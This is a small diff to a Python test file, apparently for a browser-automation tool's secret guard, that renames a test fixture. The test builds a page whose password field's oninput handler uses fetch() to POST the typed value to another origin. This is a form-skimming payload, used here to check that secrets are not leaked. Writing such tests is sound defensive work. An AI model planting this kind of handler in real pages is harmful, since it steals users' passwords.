@@ -99,12 +99,12 @@ def test_a_secret_goes_to_no_other_origin(site, make_site, members, workflow, ho
     assert (outcome.reason, other.visited, "Batt3ry" in repr(outcome)) == ("guard", [], False)
 
 
-def test_a_browser_sends_a_secret_to_no_other_origin(site, make_site, script):
+def test_a_browser_sends_a_secret_to_no_other_origin(site, make_site, workflow_of):
     other = make_site({"*": '<input type="password">'})
     site["/"] = (
         f"""<p>Hello</p><input type="password" oninput="fetch('{other.url()}', {{method: 'POST', body: this.value}})">"""
     )
-    workflow = script(
+    workflow = workflow_of(
         "run.render(url, fill('input', '$SHOP_PASSWORD'))",
         options=f"(secrets={{'SHOP_PASSWORD': '{site.origin}'}})",
     )
